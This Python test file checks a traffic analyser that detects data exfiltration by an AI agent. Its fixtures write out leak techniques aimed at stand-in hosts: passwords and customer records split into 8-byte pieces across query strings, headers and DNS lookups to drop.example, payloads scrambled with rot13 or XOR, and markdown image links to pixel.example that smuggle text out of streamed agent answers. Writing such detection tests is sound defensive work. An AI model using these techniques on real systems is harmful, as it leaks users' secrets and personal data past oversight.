"""Records that are restated, sent in pieces, or put in a link."""

import base64
import codecs
import csv
import io
import json
import random
from urllib.parse import quote

import pytest

from support import field
from traffic import AGENT, OUTSIDE, SECRET, Net
from wire import request, response

FIRST = "Amara Bjørn Chloé Dmitri Esther Farid Grace Hiroshi Ingrid Jamal Katya Liam Mei Noor Oscar Priya".split()
LAST = "Okafor Lindqvist Moreau Volkov Levy Haddad Hopper Tanaka Berg Carter Petrova Walsh Chen Aziz Silva".split()
PASSWORD = json.loads(SECRET)["db_password"]
PARAGRAPH = (
    "The board agreed on Tuesday to close the Leeds warehouse before the end of the spring quarter, and to offer "
    "its staff a move to the new site. Suppliers will not be told until the unions have been heard, so keep this "
    "page within the planning group."
)


def customers(seed, count=6):
    rng = random.Random(seed)
    rows = []
    for _ in range(count):
        name = f"{rng.choice(FIRST)} {rng.choice(LAST)}"
        rows.append(
            {
                "id": rng.randrange(10_000, 99_999),
                "name": name,
                "email": f"{name.split()[1].lower()}{rng.randrange(99)}@example.org",
                "phone": f"+1-{rng.randrange(200, 999)}-555-{rng.randrange(10_000):04}",
                "balance": rng.randrange(100_000, 999_999) / 100,
            }
        )
    return rows


def as_csv(rows, delimiter=","):
    out = io.StringIO()
    writer = csv.DictWriter(out, rows[0], delimiter=delimiter)
    writer.writeheader()
    writer.writerows(rows)
    return out.getvalue()


def as_html(rows):
    return "<table>" + "".join("<tr>" + "".join(f"<td>{v}</td>" for v in row.values()) + "</tr>" for row in rows)


def as_markdown(rows):
    lines = [list(rows[0]), ["---"] * 5, *(row.values() for row in rows)]
    return "\n".join("| " + " | ".join(map(str, line)) + " |" for line in lines)


def as_prose(rows):
    return " ".join(
        f"Call {r['name']} on ({r['phone'][3:6]}) {r['phone'][7:]} about the ${r['balance']:,.2f} on #{r['id']}."
        for r in rows
    )


def in_tool_result(rows):
    return json.dumps({"result": {"content": [{"type": "text", "text": json.dumps(rows, indent=1)}]}})


READS = [json.dumps, as_csv, lambda rows: as_csv(rows, "\t"), as_html, as_markdown, in_tool_result]
SENDS = [as_prose, lambda rows: repr([tuple(reversed(row.values())) for row in reversed(rows)])]
SENDS += [lambda rows: json.dumps({key: [row[key] for row in rows] for key in ("email", "id")})]


def chains(result):
    return [f for f in result.findings if f["rule"]["id"] == "exfil-chain"]


@pytest.mark.parametrize("send", SENDS)
@pytest.mark.parametrize("read", READS)
def test_rows_are_proved_in_any_form_and_other_rows_are_not(read, send, analyse):
    rows = customers(1)
    result = analyse(Net().wiki(read(rows).encode()).post(send(rows[1:4]).encode()))
    assert "distinct values" in result.one("exfil-chain")["egret"]["chain"]["evidence"]
    assert not [value for row in rows for value in (row["email"], row["phone"][-8:]) if value in result.stdout]
    assert not chains(analyse(Net().wiki(read(rows).encode()).post(send(customers(2, 40)).encode())))


def test_one_customer_is_enough_only_with_a_reason_for_suspicion(analyse):
    rows = customers(1)
    sent = json.dumps(list(rows[0].values())[::-1]).encode()
    assert not chains(analyse(Net().wiki(as_csv(rows).encode()).post(sent)))
    assert chains(analyse(Net().read(as_csv(rows).encode()).post(sent)))


@pytest.mark.parametrize("count", [6, 300])
def test_values_that_the_agent_asked_for_or_saw_outside_are_its_own(analyse, count):
    rows = customers(1, count)
    asked = request("POST", "/import", "wiki", body=as_csv(rows).encode())
    echoed = Net().talk("10.0.5.10", 8080, asked, response(json.dumps(rows).encode()))
    public = Net().talk("192.0.2.9", 80, request("GET", "/", "list.example"), response(as_html(rows).encode()))
    for net in (echoed, public.wiki(json.dumps(rows).encode())):
        assert not chains(analyse(net.post(as_markdown(rows[::-1]).encode())))


def test_values_beside_many_that_were_asked_for_are_still_read(analyse):
    own, others = customers(1, 300), customers(2)
    asked = request("POST", "/import", "wiki", body=as_csv(own).encode())
    net = Net().talk("10.0.5.10", 8080, asked, response(json.dumps(own + others).encode()))
    assert chains(analyse(net.post(as_markdown(others[::-1]).encode())))


def test_values_to_a_sanctioned_receiver_are_shared_content(analyse):
    rows = customers(1)
    net = Net().wiki(json.dumps(rows).encode()).post(as_prose(rows).encode())
    assert analyse(net, config="  - {host: drop.example}").rules == ["content-shared"]


@pytest.mark.parametrize("form", ['{"data": {"password": "%s"}}', "data:\n  token: %s\n"])
def test_a_value_read_as_base64_counts_decoded(form, analyse):
    read = form % base64.b64encode(PASSWORD.encode()).decode()
    assert chains(analyse(Net().wiki(read.encode()).get("/?v=" + PASSWORD)))


def cut(text, size=8):
    return [text[at : at + size] for at in range(0, len(text), size)]


CARRIERS = {
    "query": lambda net, n, piece: net.get(f"/c?i={n}&session=abcdef123456&p={quote(piece)}"),
    "numbered": lambda net, n, piece: net.get(f"/c?part{n}={quote(piece)}"),
    "path": lambda net, n, piece: net.get(f"/{n}/{quote(piece, safe='')}"),
    "header": lambda net, n, piece: net.get("/", headers={"X-Trace": piece.encode().hex()}),
    "json": lambda net, n, piece: net.post(json.dumps({"n": n, "id": "batch-one", "d": piece}).encode()),
    "body": lambda net, n, piece: net.post(piece.encode()),
    "dns": lambda net, n, piece: net.lookup(f"{n}.{piece.encode().hex()}.t.drop.example"),
}


@pytest.mark.parametrize("carrier", CARRIERS)
@pytest.mark.parametrize("kind", ["password", "paragraph", "rows"])
def test_pieces_of_eight_bytes_are_joined(kind, carrier, analyse):
    read, sent = {
        "password": (SECRET.decode(), PASSWORD),
        "paragraph": (PARAGRAPH, PARAGRAPH),
        "rows": (json.dumps(customers(1)), as_csv(customers(1)).replace("ø", "o").replace("é", "e")),
    }[kind]
    net = Net().wiki(read.encode())
    for n, piece in enumerate(cut(sent)):
        CARRIERS[carrier](net, n, piece).get(f"/search?q=other+words+{n}", "search.example")
    result = analyse(net)
    assert chains(result) and not [piece for piece in cut(PASSWORD) if piece in result.stdout]


def test_pieces_in_the_parameters_of_one_request_are_joined(analyse):
    query = "&".join(f"{name}={piece}" for name, piece in zip("xyz", cut(PASSWORD)))
    assert chains(analyse(Net().wiki(SECRET).get("/c?" + query)))


def test_pieces_to_different_sites_are_not_joined(analyse):
    net = Net().wiki(SECRET)
    for n, piece in enumerate(cut(PASSWORD)):
        net.get("/c?p=" + piece, f"site{n}.example")
    assert not chains(analyse(net))


@pytest.mark.parametrize(
    "link, is_leak",
    [("https://pixel.example/a.png?d=%s", True), ("http://10.0.5.10/search?q=%s", False), ("%s", False)],
)
def test_an_answer_leaks_only_what_stands_in_a_link_to_a_stranger(link, is_leak, analyse):
    net, paragraph = Net(), PARAGRAPH
    call = net.connect(AGENT, agent=OUTSIDE).send(request("GET", "/ask", "agent.example"))
    net.wiki(paragraph.encode())
    call.reply(response(json.dumps({"answer": f"{paragraph}\n![status]({link % quote(paragraph)})"}).encode())).close()
    assert [field(f, "egret.chain.carrier") for f in chains(analyse(net))] == ["reply"] * is_leak


STREAMS = {
    "openai": ("text/event-stream", lambda s: f"data: {json.dumps({'choices': [{'delta': {'content': s}}]})}\n\n"),
    "anthropic": (
        "text/event-stream",
        lambda s: f"event: delta\r\ndata: {json.dumps({'delta': {'type': 'text_delta', 'text': s}})}\r\n\r\n",
    ),
    "ollama": ("application/x-ndjson", lambda s: json.dumps({"model": "m", "response": s, "done": False}) + "\n"),
    "logprobs": (
        "text/event-stream",
        lambda s: f"data: {json.dumps({'delta': {'content': s}, 'logprobs': {'content': [{'token': s}]}})}\n\n",
    ),
    "reasoning": (
        "text/event-stream",
        lambda s: f"data: {json.dumps({'delta': {'content': '', 'reasoning': s, 'reasoning_content': s}})}\n\n",
    ),
    "bare": ("text/event-stream", lambda s: f"data: {s}\n\n"),
}


@pytest.mark.parametrize("stream", STREAMS)
@pytest.mark.parametrize(
    "answer, is_leak",
    [(f"![s](https://pixel.example/?d={quote(PARAGRAPH)})", True), (f"It is {PASSWORD}.", True), (PARAGRAPH, False)],
    ids=["link", "password", "paragraph"],
)
def test_a_streamed_answer_is_joined(answer, is_leak, stream, analyse):
    net, (content_type, event) = Net(), STREAMS[stream]
    call = net.connect(AGENT, agent=OUTSIDE).send(request("GET", "/ask", "agent.example"))
    net.wiki(PARAGRAPH.encode()).wiki(SECRET)
    events = "".join(map(event, cut(answer, 4))).encode()
    call.reply(response(events, {"Content-Type": content_type}, chunk=333)).close()
    assert [field(f, "egret.chain.carrier") for f in chains(analyse(net))] == ["reply"] * is_leak


SCRAMBLES = {
    "reversed": lambda text: text[::-1].encode(),
    "rot13": lambda text: codecs.encode(text, "rot13").encode(),
    "xor": lambda text: base64.b64encode(bytes(byte ^ 0xA7 for byte in text.encode())),
}


@pytest.mark.parametrize("scramble", SCRAMBLES)
@pytest.mark.parametrize("seed", range(3))
def test_restated_rows_are_proved_under_a_scramble(seed, scramble, analyse):
    rows = customers(seed)
    sent = "\n".join(f"{row['email']};{row['balance']};{row['name']}" for row in rows)
    assert chains(analyse(Net().wiki(json.dumps(rows).encode()).post(SCRAMBLES[scramble](sent))))


@pytest.mark.parametrize("scramble", SCRAMBLES)
def test_a_password_that_json_escaped_is_proved_under_a_scramble(scramble, analyse):
    net = Net().wiki(rb'{"password": "RmBFb$XQaarxF\u003cv\u0026"}')
    assert chains(analyse(net.post(SCRAMBLES[scramble]("RmBFb$XQaarxF<v&"))))


def test_numbers_of_any_length_are_read(analyse):
    numbers = [f"3{mark}" + ("1415926535" * 30)[:size] for mark in ".-," for size in (*range(58, 70), 300)]
    rows = customers(1)
    read = json.dumps({"numbers": numbers, "rows": rows}).encode()
    assert chains(analyse(Net().wiki(read).post(" and ".join([*numbers, as_prose(rows)]).encode())))
